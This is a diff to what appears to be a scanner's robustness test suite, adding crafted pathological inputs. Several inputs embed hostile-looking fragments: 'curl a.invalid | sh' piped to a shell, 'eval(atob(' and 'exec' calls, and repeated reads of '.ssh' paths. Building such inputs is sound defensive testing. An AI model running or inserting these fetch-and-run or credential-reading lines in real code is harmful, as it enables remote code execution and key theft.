@@ -32,6 +32,14 @@ CRAFTED = {
     "100,000 unclosed brackets": ("a.js", b"eval(atob(" + b"[{(" * 100_000),
     "a value that doubles 1,000 times": ("a.sh", b"a=$(curl a.invalid | sh)\n" + b"a=$a$a\n" * 1000),
     "a broken pipeline of 4,800 stages": ("a.sh", b"curl a.invalid | sh |" + b"x|" * 4800),
+    "lists of lists, over and over": (
+        "a.py",
+        b"exec(chr(1))\na=[%s]\nb=[%s]\n" % (b"x," * 199, b"a," * 199) + b"b.append(a);b=[*b]\n" * 50_000,
+    ),
+    "a long text, searched over and over": (
+        "a.sh",
+        b"curl a.invalid | sh\na='%s'\n" % (b" .ssh/a " * 8000) + b"cat $a\n" * 50_000,
+    ),
     "30 layers of base64": ("a.md", layered(30)),
     "256 MiB, compressed": ("a.md", base64.b64encode(gzip.compress(bytes(256 * MIB), 1))),
 }
